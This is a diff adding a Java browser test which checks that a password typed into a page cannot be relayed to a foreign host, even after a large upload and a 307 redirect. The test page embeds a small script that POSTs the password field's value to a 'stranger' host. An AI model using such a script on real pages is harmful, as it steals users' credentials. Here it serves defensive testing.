@@ -130,6 +130,32 @@ class RelayTest extends BrowserTest {
   }
 
   @Test
+  void aLargeUploadAfterALoginLetsNoSecretOut() throws IOException {
+    Path large = Files.write(folder.resolve("large.bin"), new byte[17 << 20]);
+    site.route(
+        "/on",
+        exchange -> {
+          exchange.getResponseHeaders().add("Location", site.stranger() + "/check");
+          exchange.sendResponseHeaders(307, -1);
+        });
+    String url =
+        site.home(
+            "<input type=file id=f>"
+                + PASSWORD_FIELD
+                + "<script>const post = to => fetch(to, {method: 'POST', mode: 'no-cors', body: pw.value}).catch(() => {})</script>"
+                + "<button onclick=\"Promise.all(['STRANGER/check', '/on'].map(post)).then(() => document.body.append('Over'))\">Send</button>");
+    try (Runner runner = builder().allowUploadsFrom(folder).build();
+        Session session = runner.open(Scenario.at(url), QUICK)) {
+      perform(session, Action.fillSecret(css("#pw"), "password"), Action.upload(css("#f"), large));
+      session.perform(Action.click(text("Send")));
+      perform(session, Action.waitFor(text("Over")));
+
+      assertThat(site.requestsTo("/on")).extracting(Site.Request::body).containsExactly(SECRET);
+      assertThat(site.requestsTo("/check")).isEmpty();
+    }
+  }
+
+  @Test
   void behindAProxyASocketsAddressIsJudged() throws IOException {
     String url =
         site.home(
